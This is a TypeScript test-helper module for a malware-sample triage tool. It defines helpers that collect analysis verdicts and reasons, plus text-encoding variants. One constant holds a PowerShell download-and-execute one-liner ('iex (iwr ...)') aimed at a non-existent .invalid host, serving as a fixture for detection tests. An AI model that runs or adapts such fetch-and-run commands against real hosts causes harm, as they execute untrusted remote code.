import { verdictOf } from '@parapet/core';
import { analyseSample } from '../analyse';

/** It names no host that exists, and what it would fetch is a text. */
export const FETCH_AND_RUN = "iex (iwr 'https://files.invalid/marker.txt')";

export const NOTE = { name: 'note.txt', bytes: Buffer.from('An inert marker') };

export async function triage(name: string, content) {
  const files = await analyseSample({ name, bytes: Buffer.from(content) });
  const detail = (id: string) => files.flatMap((file) => file.details).find((one) => one.id === id);
  return {
    files,
    verdict: verdictOf(files),
    reasons: files.flatMap((file) => file.reasons.map(({ id, severity }) => `${id} ${severity}`)),
    stopped: files
      .flatMap((file) => file.steps)
      .filter(({ outcome }) => outcome !== 'finished')
      .map(({ outcome, detail }) => `${outcome}: ${detail}`),
    values: files.flatMap((file) => file.values.map(({ value }) => value)),
    names: files.slice(1).map((file) => file.name),
    text: (id: string) => detail(id)?.text,
    rows: (id: string) => detail(id)?.table?.rows,
    facts: (id: string) =>
      Object.fromEntries(detail(id)?.facts?.map(({ name, value }) => [name, value]) ?? []),
  };
}

/** As editors and PowerShell save text. */
export const SAVINGS = {
  'with a byte order mark': (text: string) => Buffer.from(`\uFEFF${text}`),
  'with LF': (text: string) => Buffer.from(text.replaceAll('\r\n', '\n')),
  'with CR': (text: string) => Buffer.from(text.replaceAll('\r\n', '\r')),
  'in UTF-16': (text: string) => Buffer.from(`\uFEFF${text}`, 'utf16le'),
};
